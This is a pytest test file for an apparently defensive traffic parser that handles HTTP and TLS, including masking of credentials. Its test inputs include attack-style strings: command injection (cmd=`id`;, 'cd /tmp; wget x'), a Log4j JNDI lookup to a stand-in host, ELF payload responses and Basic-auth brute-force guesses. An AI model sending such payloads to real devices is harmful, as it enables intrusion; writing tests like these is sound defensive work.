"""HTTP and TLS."""

import pytest

from tests.traffic.packets import CLIENT, SERVER
from tests.traffic.protocols.messages import (
    batches_of,
    client_hello,
    dialogue,
    rows_of,
    services_of,
)

POST = (
    b"POST /cgi HTTP/1.1\r\nHost: Router.Example:8080\r\nUser-Agent: Hello\r\n"
    b"SOAPAction: x\r\nContent-Length: 9\r\n\r\n"
)
OK = b"HTTP/1.1 200 OK\r\nContent-Length: 4\r\n\r\n"


def test_a_request_and_its_response_on_any_port():
    packets = dialogue(b">" + POST + b"cmd=`id`;", b"<" + OK + b"\x7fELF", port=37215)
    request, response = rows_of(packets, "http")
    assert (request.method, request.user_agent, request.post_body) == (
        b"POST",
        b"Hello",
        b"cmd=`id`;",
    )
    assert request.headers == b"SOAPAction: x\r\nContent-Length: 9\r\n"
    assert (response.status_code, response.resp_body) == (200, b"\x7fELF")
    for row in (request, response):
        assert (row.orig, row.resp, row.host, row.uri) == (
            CLIENT,
            SERVER,
            b"router.example",
            b"/cgi",
        )
    assert services_of(packets) == ["http"]
    assert not rows_of(packets, "payloads")


def test_messages_that_span_segments_and_are_sent_again():
    for cut in range(10, len(OK) + 1):
        turns = b">" + POST[:cut], b">" + POST[cut:], b">cmd=`id`;", b"<" + OK[:cut]
        packets = dialogue(*turns, b"<" + OK[cut:] + b"\x7fELF")
        rows = rows_of(packets + packets[2:], "http")
        assert [row.post_body + row.resp_body for row in rows] == [b"cmd=`id`;", b"\x7fELF"]


@pytest.mark.parametrize(
    ("sent", "uri"),
    [
        (b"GET /shell?cd /tmp; wget x HTTP/1.1\r\n\r\n", b"/shell?cd /tmp; wget x"),
        (b"GET /shell?cd /tmp; wget x\r\n", b"/shell?cd /tmp; wget x"),
        (b"get /a HTTP/1.0\n\n", b"/a"),
        (b"SUBSCRIBE x HTTP/1.1\r\nA: b", b"x"),
    ],
)
def test_malformed_requests(sent, uri):
    assert [(row.uri, row.host) for row in rows_of(dialogue(b">" + sent), "http")] == [(uri, b"")]


def test_a_body_longer_than_its_stated_length_is_kept():
    (row,) = rows_of(dialogue(b">" + POST + b"a=1234567;wget x"), "http")
    assert row.post_body == b"a=1234567;wget x"


def test_a_chunked_body_starts_after_its_size():
    head = b"<HTTP/1.1 200 OK\r\nTransfer-Encoding: chunked\r\n\r\n"
    (row,) = rows_of(dialogue(head, b"<4\r\n", b"<\x7fELF", opened=False), "http")
    assert (row.resp_body, row.orig) == (b"\x7fELF", CLIENT)


def test_guesses_on_one_connection():
    guess = b">GET /%d HTTP/1.1\r\nAuthorization: Basic YWRtaW46aHVudGVy\r\n\r\n"
    turns = [turn for n in range(20) for turn in (guess % n, b"<HTTP/1.1 401 No\r\n\r\n")]
    rows = rows_of(dialogue(*turns), "http")
    assert [(row.uri, row.status_code, row.has_credentials) for row in rows] == [
        (b"/%d" % n, status, True) for n in range(20) for status in (0, 401)
    ]


def test_pipelined_requests_and_a_body_after_100_continue():
    turns = b">GET /a HTTP/1.1\r\n\r\n" + POST, b"<HTTP/1.1 100 Continue\r\n\r\n", b">cmd=`id`;"
    rows = [row for row in rows_of(dialogue(*turns), "http") if row.is_request]
    assert [(row.uri, row.post_body) for row in rows] == [(b"/a", b""), (b"/cgi", b"cmd=`id`;")]


@pytest.mark.parametrize(
    ("turns", "is_unfinished"),
    [
        ((POST[:-2], b"X-a: b\r\n"), True),
        ((POST, b"a", b"b"), True),
        ((POST, b"a", b"bcdefghi"), False),
        ((b"GET / HTTP/1.1\r\n", b"\r\n"), False),
    ],
)
def test_unfinished_requests(turns, is_unfinished):
    packets = dialogue(*(b">" + turn for turn in turns))
    assert [flow.has_unfinished_request for flow in rows_of(packets, "flows")] == [is_unfinished]
    assert len(rows_of(packets, "http")) == 1


@pytest.mark.parametrize(
    "sent",
    [
        b"GET /?user=a&password=hunter2&b=c HTTP/1.1\r\n\r\n",
        b"GET / HTTP/1.1\r\nAuthorization: Basic hunter2\r\n\r\n",
        b"GET / HTTP/1.1\r\nProxy-Authorization: Basic hunter2\r\n\r\n",
        b"GET / HTTP/1.1\r\nCookie: a=b; c=hunter2\r\nX-Auth-Token: hunter2\r\n\r\n",
        b"GET http://admin:a@hunter2@cam/ HTTP/1.1\r\n\r\n",
        b"GET / HTTP/1.1\r\nReferer: http://admin:hunter2@cam\r\n\r\n",
        b"GET /get_status.cgi?loginuse=admin&loginpas=hunter2 HTTP/1.1\r\n\r\n",
        POST + b"pwd=hunter2",
        POST + b"password1=hunter2&password2=hunter2",
        POST + b"user[password]=hunter2&user%5Bpassword%5D=hunter2",
        POST + b'{"password" : "a\\"hunter2"}',
        POST + b"{'password': 'hunter2'}",
        POST + b'{"data": "{\\"password\\":\\"hunter2\\"}"}',
        POST + b"pwd=curly;hunter2",
        POST + b'{"user": "a", "Password": "hunter2"}',
        POST + b'<wsse:Password Type="urn:a#PasswordText">hunter2</wsse:Password>',
        POST + b"<NewPassword>hunter2</NewPassword>",
        OK.replace(b"4", b"40") + b'{"access_token":"hunter2"}',
    ],
)
def test_no_batch_holds_a_secret(sent):
    batches = batches_of(dialogue(b">" + sent))
    assert sum(len(batch.http) for batch in batches) == 1
    assert not any(b"hunter2" in batch.text.tobytes() for batch in batches)


def test_a_secret_is_masked_wherever_it_lies_in_a_long_text():
    for before in range(70):
        uri = b"/?" + b"a" * before + b"&psk=hunter2&b=" + b"c" * (before % 5 * 10)
        (row,) = rows_of(dialogue(b">GET " + uri + b" HTTP/1.1\r\n\r\n"), "http")
        assert row.uri == uri.replace(b"hunter2", b"*******")


def test_a_log4j_look_up_in_a_secret_s_place_is_kept():
    uri, cookie = b"/?pwd=%24%7Bjndi%3Aldap%7D", b"Cookie: jsession=${jndi:ldap://a.test/b}\r\n"
    (row,) = rows_of(dialogue(b">GET " + uri + b" HTTP/1.1\r\n" + cookie + b"\r\n"), "http")
    assert (row.uri, row.headers) == (uri, cookie)


def test_a_url_with_no_password_is_kept():
    uri = b"/?a=http://cam:80/@b&c=ftp://anonymous@cam/d:e@f"
    assert rows_of(dialogue(b">GET " + uri + b" HTTP/1.1\r\n\r\n"), "http")[0].uri == uri


def test_a_command_in_a_secret_s_place_is_kept():
    (row,) = rows_of(dialogue(b">GET /?pwd=;wget%20x HTTP/1.1\r\n\r\n"), "http")
    assert row.uri == b"/?pwd=;wget%20x"


@pytest.mark.parametrize("name", [b"Cloud.Example", b""])
def test_a_client_hello_in_any_two_pieces(name):
    hello = client_hello(name, padding=1800)
    for cut in (*range(9, 120, 7), 1460, len(hello) - 1):
        packets = dialogue(b">" + hello[:cut], b">" + hello[cut:], port=8883)
        rows = rows_of(packets, "tls")
        assert [(row.orig, row.server_name) for row in rows] == [(CLIENT, name.lower())]
    assert services_of(packets) == ["ssl"]


def test_a_hello_that_is_cut_off_is_not_called_nameless():
    assert not rows_of(dialogue(b">" + client_hello(b"a.example", 300), snap=200), "tls")


def test_a_hello_through_a_proxy():
    turns = (
        b">CONNECT a:443 HTTP/1.1\r\n\r\n",
        b"<HTTP/1.1 200 OK\r\n\r\n",
        b">" + client_hello(b"a"),
    )
    assert [row.server_name for row in rows_of(dialogue(*turns), "tls")] == [b"a"]
    assert [row.status_code for row in rows_of(dialogue(*turns), "http")] == [0, 200]
